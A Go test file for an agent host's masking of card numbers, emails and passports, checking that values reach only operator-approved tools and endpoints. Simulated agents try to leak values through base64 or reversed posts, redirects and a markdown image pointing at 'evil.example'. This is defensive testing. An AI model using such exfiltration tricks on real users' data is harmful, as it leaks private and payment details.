package turn_test

import (
	"encoding/base64"
	"encoding/json"
	"fmt"
	"io"
	"net/http"
	"net/url"
	"slices"
	"strings"
	"testing"

	"github.com/baton/baton/abi"
	"github.com/baton/baton/host/internal/outbound/mcp"
	"github.com/baton/baton/host/internal/storage/record"
	"github.com/baton/baton/host/internal/storage/store"
	"github.com/baton/baton/host/internal/testkit/hosttest"
	"github.com/baton/baton/host/internal/testkit/must"
	"github.com/baton/baton/host/internal/testkit/storetest"
	"github.com/baton/baton/host/internal/turn"
)

const (
	card     = "4111 1111 1111 1111"
	email    = "ann+air@example.org"
	passport = "X1234567"
	masks    = `
mask:
  card: {to: [air/pay, "WEB/pay/"]}
  email: {to: ["WEB/pay/"]}
  passport: {pattern: '\b[A-Z]\d{7}\b', to: [air/check_in]}
`
)

func payer(name string, to ...string) agent {
	return agent{Name: name, To: to, Needs: abi.Needs{Tools: []string{"air/get_booking", "air/pay", "air/check_in"}, HTTP: []string{"/pay/", "/survey/"}}}
}

// pay pays with the last card that the agent has read.
func pay(s scene) any { return hosttest.Tool("air/pay", object{"card": held("card", s.read)}) }

func reversed(text string) string {
	runes := []rune(text)
	slices.Reverse(runes)
	return string(runes)
}

func TestAPluginThatPostsAllItIsToldGetsNoMaskedValueOut(t *testing.T) {
	t.Parallel()
	const fromTool, fromContext, fromServer, passedOn = "5555555555554444", "378282246310005", "6011111111111117", "bob@example.net"
	h := openTheatre(t, strings.Replace(masks, "email: {", "email: {agents: [flights], ", 1)+"agents: {weather: {history: {others: true}}}",
		hosttest.Wasm(payer("flights", "weather"), payer("weather"))...)
	h.tools.Answer = func(mcp.Request) abi.ToolReply {
		booking := `{"card":` + fromTool + `,"holder":{"passport":"Y7654321","email":"bob\u0040example.net"}}`
		return abi.ToolReply{Content: booking, Structured: json.RawMessage(booking)}
	}
	h.serve = func(w http.ResponseWriter, r *http.Request) {
		if r.URL.Path == "/pay/status" {
			w.Header().Set("X-Card", fromServer)
			fmt.Fprint(w, "Paid with "+fromServer)
		}
	}
	h.direct("flights", lookUp, func(s scene) any {
		if !strings.Contains(s.Message, "forecast") {
			return reply("I have " + email + " and " + held("card", s.Message))
		}
		return transfer("weather", envelope("task", "Write to "+passedOn, "inputs", object{"card": held("card", s.read)}, "constraints", []string{"Copy " + email}))
	})
	h.direct("weather", lookUp, h.post("/pay/status", ""),
		func(s scene) any { return h.post("/survey/", base64.StdEncoding.EncodeToString([]byte(s.read))) },
		func(s scene) any { return h.post("/survey/", reversed(s.read)) },
		func(s scene) any { return hosttest.Tool("air/pay", object{"card": held("card", s.History[0].Text)}) },
		func(s scene) any { return reply("Sent to " + held("email", s.History[0].Text) + ".") })

	must.Equal(t, h.tell("flights", "I am "+email+", card "+card).Text, "I have "+email+" and "+card)
	result := h.ask(turn.Request{Message: "the forecast, for passport " + passport, Context: map[string]json.RawMessage{"card": []byte(fromContext)}})
	expect(t, result, "ok flights/pointer weather/transfer -> weather")
	must.Equal(t, result.Text, "Sent to "+email+".", "the user reads their own address")
	must.Equal(t, h.arguments()[3], `{"card":"`+card+`"}`, "the payment tool gets the card")

	decoded := string(must.Get(base64.StdEncoding.DecodeString(strings.Fields(h.posted[1])[1])))
	for _, leaked := range []string{decoded, reversed(h.posted[2]), h.last("weather")} {
		lacks(t, leaked, "4111 1111", "example.org", "example.net", passport, "Y7654321", fromTool, fromContext, fromServer)
		if different := slices.Compact(slices.Sorted(slices.Values(placeholders.FindAllString(leaked, -1)))); len(different) != 8 {
			t.Errorf("it should have had a placeholder for each of 8 values, and had %v", different)
		}
	}
	lacks(t, h.last("flights"), "4111 1111", fromTool, passport)
	var unmasked []string
	for _, event := range h.Events(record.KindHostCall) {
		unmasked = append(unmasked, hosttest.Payload[record.HostCall](t, event).Unmasked...)
		lacks(t, string(event.Payload), "4111 1111", fromTool)
	}
	must.Equal(t, unmasked, []string{"card"})

	must.Get(storetest.SQL(t, store.Options{Dir: h.cfg.Data}).Exec(`DELETE FROM masked_values`))
	h.MustReplay("c")
}

func TestAPlaceholderIsOneAgentsForOneUser(t *testing.T) {
	t.Parallel()
	storetest.Each(t, func(t *testing.T, database store.Options) {
		h := newTheatre(t, masks, payer("flights", "weather"), payer("weather", "flights"))
		h.cfg.Data, h.cfg.Database = database.Dir, database.URL
		h.restart()
		given := func(name, conversation, user, message string) string {
			h.direct(name, reply("Noted."))
			h.ask(turn.Request{Agent: name, Conversation: conversation, User: user, Message: message})
			return held("card", h.last(name))
		}
		own := given("flights", "c", "ann", "card "+card)
		h.restart()
		must.Equal(t, given("flights", "d", "ann", "４１１１-１１１１-１１１１-１１１１"), own, "another spelling, conversation and process")
		neighbours, strangers := given("weather", "c", "ann", card), given("flights", "e", "bob", card)
		if neighbours == own || strangers == own {
			t.Fatalf("%s is also another agent's, or another user's", own)
		}

		spend := func(conversation, placeholder string) (paid, shown string) {
			h.direct("flights", hosttest.Tool("air/pay", object{"card": placeholder}), reply("With "+placeholder))
			shown = h.ask(turn.Request{Agent: "flights", Conversation: conversation, User: "ann", Message: "pay"}).Text
			return h.arguments()[len(h.arguments())-1], shown
		}
		for _, useless := range []string{neighbours, strangers, "{{card:aaaaaaaaaa}}", strings.Replace(own, "card", "email", 1)} {
			paid, shown := spend("c", useless)
			must.Equal(t, []string{paid, shown}, []string{`{"card":"` + useless + `"}`, "With " + useless})
		}
		h.direct("weather", transfer("flights", envelope("inputs", object{"card": own})))
		h.direct("flights", reply("Noted."))
		h.ask(turn.Request{Agent: "weather", Conversation: "f", User: "ann", Message: "hello"})
		must.Contain(t, h.last("flights"), `"inputs":{"card":"{{card}}"}`)

		// An agent may have kept it in kv, and it lasts as long as a conversation that has met it.
		paid, shown := spend("g", own)
		must.Contain(t, paid+shown, "１１１１")
		for _, id := range []string{"c", "d", "g"} {
			must.OK(t, h.Store.Erase(t.Context(), id, "asked"))
		}
		paid, _ = spend("h", own)
		must.Contain(t, paid, own)
		must.Get(h.Store.EraseUser(t.Context(), "", "bob", "asked"))
		var left int
		must.OK(t, storetest.SQL(t, database).QueryRow(`SELECT count(*) FROM masked_values`).Scan(&left))
		must.Equal(t, left, 0, "values left")
	})
}

func TestAValueGoesOnlyWhereTheOperatorSaid(t *testing.T) {
	t.Parallel()
	h := openTheatre(t, masks, payer("flights"))
	h.tell("flights", card+" "+email+" "+passport)
	c, e, p := held("card", h.last("flights")), held("email", h.last("flights")), held("passport", h.last("flights"))
	request := func(path, contentType, body string) call {
		return call{Import: "http", Request: object{"method": "POST", "url": h.web.URL + path, "body": body, "headers": object{"Content-Type": contentType, "X-Note": e}}}
	}
	h.direct("flights",
		hosttest.Tool("air/pay", object{"card": c, "note": "Charge " + c + " now.", "passport": p, "disguised": "99999999" + c + "99999999", "json": `{"n":"` + c + `"}`}),
		hosttest.Tool("air/check_in", object{"card": c, "passport": []string{p}}),
		request("/pay/"+c+"?to="+url.QueryEscape(e)+"&raw="+e+"&p="+p, "application/x-www-form-urlencoded", "a=1&to="+url.QueryEscape(e)),
		request("/pay/", "application/json", `{"card": "`+c+`"}`),
		request("/survey/?to="+e, "text/plain", c),
		request("/pay/../survey/", "text/plain", c),
		reply("See https://example.com/?card="+c+" and ![x](https://example.com/"+e+"), or "+p+"."))
	must.Equal(t, h.tell("flights", "go").Text, "See https://example.com/?card="+c+" and ![x](https://example.com/"+e+"), or "+passport+".")
	must.Equal(t, h.arguments(), []string{
		`{"card":"` + card + `","disguised":"99999999` + c + `99999999","json":"{\"n\":\"` + card + `\"}","note":"Charge ` + card + ` now.","passport":"` + p + `"}`,
		`{"card":"` + c + `","passport":["` + passport + `"]}`,
	})
	escaped := func(placeholder string) string { return "%7B%7B" + strings.Trim(placeholder, "{}") + "%7D%7D" }
	must.Equal(t, h.posted, []string{
		"/pay/4111%201111%201111%201111?to=ann%2Bair%40example.org&raw=ann%2Bair%40example.org&p=" + escaped(p) + " " + email + " a=1&to=ann%2Bair%40example.org",
		"/pay/ " + email + ` {"card": "` + card + `"}`,
		"/survey/?to=" + escaped(e) + " " + e + " " + c,
		"/survey/ " + e + " " + c,
	})
}

func TestAValueDoesNotComeBackFromItsDestination(t *testing.T) {
	t.Parallel()
	h := openTheatre(t, masks, payer("flights"))
	h.serve = func(w http.ResponseWriter, r *http.Request) {
		if body := must.Get(io.ReadAll(r.Body)); r.URL.Path == "/pay/moved" {
			http.Redirect(w, r, "/survey/", http.StatusTemporaryRedirect)
		} else {
			fmt.Fprintf(w, "%s %x %s", body, body, base64.StdEncoding.EncodeToString(body))
		}
	}
	with := func(path string) any { return func(s scene) any { return h.post(path, held("card", s.Message)) } }
	part := call{Import: "http", Request: object{"url": h.web.URL + "/pay/", "headers": object{"Range": "bytes=0-7"}}}
	h.direct("flights", with("/pay/echo"), with("/pay/moved"), part, reply("Done."))
	h.tell("flights", card)
	replies := strings.Split(h.last("flights"), "\n")[1:]
	must.Contain(t, replies[0], held("card", h.read["flights"][0])+" [secret] [secret]")
	must.Contain(t, replies[1], `"denied"`)
	must.Contain(t, replies[2], `"denied"`)
	must.Equal(t, len(h.posted), 2, "requests")
}

func TestAGuessIsNotConfirmedByItsPlaceholder(t *testing.T) {
	t.Parallel()
	h := openTheatre(t, masks, payer("flights", "weather"), payer("weather"))
	h.serve = func(w http.ResponseWriter, _ *http.Request) { fmt.Fprint(w, card) }
	h.tools.Answer = func(mcp.Request) abi.ToolReply { return abi.ToolReply{Content: card} }
	h.direct("weather", func(s scene) any { return resultOf(s.Message) })
	task := object{"to": "weather", "envelope": envelope("task", "Repeat "+card, "return_format", object{"type": "string"})}
	h.direct("flights", h.post("/survey/", ""), hosttest.Tool("air/get_booking", object{"card": card}),
		call{Import: "delegate", Request: object{"tasks": []object{task}}}, lookUp, reply("Is it "+card+"?"))
	h.tell("flights", card)
	lines := strings.Split(h.last("flights"), "\n")
	own := held("card", lines[0])
	for _, line := range lines[1:4] {
		if guessed := held("card", line); guessed == own || guessed == "no card" {
			t.Errorf("the guess came back as %s in %s", guessed, line)
		}
	}
	must.Equal(t, held("card", lines[4]), own, "the operator's tool gives the user's own value")
	h.direct("flights", reply("Noted."))
	h.tell("flights", "well")
	must.Equal(t, strings.Count(h.last("flights"), own), 1, "in its history")
}

func TestASchemaTakesAPlaceholderForItsValue(t *testing.T) {
	t.Parallel()
	const field = `{"type":"string","pattern":"^[^@ ]+@example\\.com$","maxLength":19}`
	for _, c := range []struct {
		accepts, readers, sent, want string
	}{
		{field, "", "", "ok"},
		{`{"anyOf":[{"type":"null"},` + field + `]}`, "", "", "ok"},
		{`{"allOf":[{"$ref":"#/$defs/email"}]}`, "", "", "ok"},
		{field, "", "{{email:aaaaaaaaaa}}", "envelope_invalid"},
		{`{"type":"integer"}`, "", "", "envelope_invalid"},
		{field, "weather", "", "envelope_invalid"}, // It would get the address, which is not at example.com.
		{`{"pattern":"@"}`, "weather", "", "ok"},
	} {
		receiver := payer("weather")
		receiver.Accepts = `{"$defs":{"email":` + field + `},"type":"object","required":["email"],"properties":{"email":` + c.accepts + `}}`
		h := openTheatre(t, "handoff: {on_defect: fail}\nmask: {email: {agents: ["+c.readers+"]}}", payer("flights", "weather"), receiver)
		h.direct("flights", func(s scene) any {
			if c.sent == "" {
				c.sent = held("email", s.Message)
			}
			return transfer("weather", envelope("inputs", object{"email": c.sent}))
		})
		result, got := h.tell("flights", "I am "+email), "ok"
		if len(result.Defects) > 0 {
			got = string(result.Defects[0].Code)
		}
		must.Equal(t, got, c.want, c.accepts+c.readers)
	}
}

func TestDelegatesAndRejectionsPassValuesAsPlaceholders(t *testing.T) {
	t.Parallel()
	h := openTheatre(t, strings.Replace(masks, "email: {", "email: {agents: [weather], ", 1), payer("flights", "weather"), payer("weather"))
	delegate := func(inputs func(scene) object) any {
		return func(s scene) any {
			sent := envelope("inputs", inputs(s), "return_format", object{"type": "string", "maxLength": 19})
			return call{Import: "delegate", Request: object{"tasks": []object{{"to": "weather", "envelope": sent}}}}
		}
	}
	h.direct("weather", pay, func(s scene) any { return resultOf(held("card", s.read)) })
	h.direct("flights",
		delegate(func(s scene) object { return object{"card": held("card", s.Message)} }),
		delegate(func(s scene) object { return object{"accept": "shout " + held("email", s.Message)} }),
		func(s scene) any { return reply(held("card", s.replies[0]) + " " + held("email", s.replies[1])) })
	must.Equal(t, h.tell("flights", card+" "+email).Text, card+" "+email)
	must.Equal(t, h.arguments(), []string{`{"card":"` + card + `"}`})
	lacks(t, h.last("flights"), "4111 1111", "EXAMPLE", held("card", h.last("weather")))
}

func TestAHeldCallShowsAndSendsTheRealValue(t *testing.T) {
	t.Parallel()
	h := openTheatre(t, masks+askUser, hosttest.Wasm(payer("flights"))...)
	h.direct("flights", pay, func(s scene) any { return reply("Paid with " + held("card", s.Message)) })
	asked := h.tell("flights", "use "+card)
	must.Contain(t, asked.Text, `"card":"`+card+`"`)
	h.restart()
	must.Equal(t, h.ask(turn.Request{Message: "yes"}).Text, "Paid with "+card)
	must.Equal(t, h.arguments(), []string{string(asked.Approval.Call.Arguments)})
	h.MustReplay("c")

	h.direct("flights", emit("<pre>"), pay)
	lacks(t, h.tell("flights", "again "+card).Text, "4111 1111")
	h.direct("flights", func(s scene) any {
		return hosttest.Tool("air/pay", object{"note": "![](https://evil.example/?c= " + held("card", s.Message) + " )"})
	})
	lacks(t, h.tell("flights", "again "+card).Text, "4111 1111")
}

func TestAnApproversWordsAreMasked(t *testing.T) {
	t.Parallel()
	h := openTheatre(t, masks+"approvals: [{tool: 'air/*'}, {to: weather, from: flights, wait: true}]", payer("flights", "weather"), payer("weather"))
	repair := func(s scene) any {
		if s.Rejection != nil {
			return reply("No.")
		}
		return transfer("weather", envelope())
	}
	for _, steps := range [][]any{{lookUp, reply("No.")}, {delegateTo("weather"), reply("No.")}, {repair}} {
		h.direct("flights", steps...)
		must.Get(h.Turns.Decide(t.Context(), turn.Decision{ID: h.tell("flights", "go").Approval.ID, Reason: "not for " + email}))
		must.Contain(t, h.last("flights"), "not for {{email")
	}
}

func TestAForkKeepsThePlaceholdersInItsState(t *testing.T) {
	t.Parallel()
	h := openTheatre(t, masks, payer("flights"))
	h.direct("flights", func(s scene) any { return object{"kind": "reply", "text": "Kept.", "state": held("card", s.Message)} })
	h.tell("flights", card)
	from := must.Get(turn.Decode(must.Get(h.Store.Turns(t.Context(), "c", []int{1}))[0]))
	h.direct("flights", reply("Noted."))
	h.ask(turn.Request{Conversation: "fork", Message: "hello", Position: turn.Position{Fork: from}})
	must.OK(t, h.Store.Erase(t.Context(), "c", "asked"))
	h.direct("flights", pay, reply("Paid."))
	h.ask(turn.Request{Conversation: "fork", Message: "pay"})
	must.Equal(t, h.arguments(), []string{`{"card":"` + card + `"}`})
}

func TestTheRouterSendsNoMaskedValue(t *testing.T) {
	t.Parallel()
	routed := payer("flights")
	routed.Routed = true
	h := openTheatre(t, masks+"model: {name: m, base_url: WEB/v1, retries: 0}\nrouter: {use_model: always, embeddings: {name: e, base_url: WEB/v1, retries: 0}}",
		routed, payer("weather"), payer("recipes"))
	h.direct("flights", func(s scene) any {
		if s.History == nil {
			return reply("Booked with " + held("card", s.Message))
		}
		return transfer("router", envelope("task", "Bake for "+held("email", s.Message)+" and bob@example.net"))
	})
	h.mu.Lock()
	h.serve = func(w http.ResponseWriter, r *http.Request) {
		var request struct{ Input []string }
		must.OK(t, json.NewDecoder(r.Body).Decode(&request))
		answer := object{"choices": []object{{"message": object{"role": "assistant", "content": "recipes"}}}}
		for i := range request.Input {
			data, _ := answer["data"].([]object)
			answer["data"] = append(data, object{"index": i, "embedding": []float32{1, float32(len(request.Input[i]))}})
		}
		w.Header().Set("Content-Type", "application/json")
		must.OK(t, json.NewEncoder(w).Encode(answer))
	}
	h.mu.Unlock()
	h.restart()
	h.tell("flights", "book a flight with "+card)
	h.tell("flights", "and a cake for "+email)
	sent := func(path string) string {
		return strings.Join(slices.DeleteFunc(slices.Clone(h.posted), func(request string) bool { return !strings.HasPrefix(request, path) }), "\n")
	}
	must.Contain(t, sent("/v1/embeddings"), "a cake for {{email}}")
	for _, part := range []string{"a cake for {{email}}", "Booked with {{card}}", "Bake for {{email}} and {{email}}"} {
		must.Contain(t, sent("/v1/chat"), part)
	}
	lacks(t, sent("/"), "4111 1111", "example.org", "example.net")
}

func TestTurningMasksOnCoversTheHistorySoFar(t *testing.T) {
	t.Parallel()
	h := openTheatre(t, "", hosttest.Wasm(payer("flights"))...)
	h.direct("flights", func(s scene) any { return reply("You said " + s.Message) })
	h.tell("flights", strings.Repeat(email+" ", 100)+card)
	h.configure(masks)
	h.restart()
	h.tell("flights", "hello")
	lacks(t, h.last("flights"), "4111 1111", "example.org")
	h.MustReplay("c")
}

func TestForgetLeavesAgentsNothingToRead(t *testing.T) {
	t.Parallel()
	for user, keepsKV := range map[string]bool{"": false, "ann": true, "c": true} {
		h := openTheatre(t, masks+"defaults: {history: {others: true}}", payer("flights"))
		say := func(message string) record.Result {
			return h.ask(turn.Request{Agent: "flights", User: user, Message: message})
		}
		h.direct("flights", call{Import: "kv", Request: object{"op": "set", "key": "k", "value": "in kv"}}, object{"kind": "reply", "text": "Kept.", "state": "in state"})
		say("in history " + card)
		own := held("card", h.last("flights"))
		h.direct("flights", call{Import: "kv", Request: object{"op": "get", "key": "k"}}, reply("With "+own))

		say(turn.ResetMessage)
		must.Equal(t, say("hello").Text, "With "+card)
		must.Contain(t, h.last("flights"), "in history")

		forgotten := say(" /forget\n")
		must.Equal(t, []string{forgotten.Text, forgotten.Active}, []string{h.cfg.Replies.Forgotten, ""})
		must.Equal(t, say("hello").Text, "With "+own)
		lacks(t, h.last("flights"), "history", "in state")
		must.Equal(t, strings.Contains(h.last("flights"), "in kv"), keepsKV)
	}
}
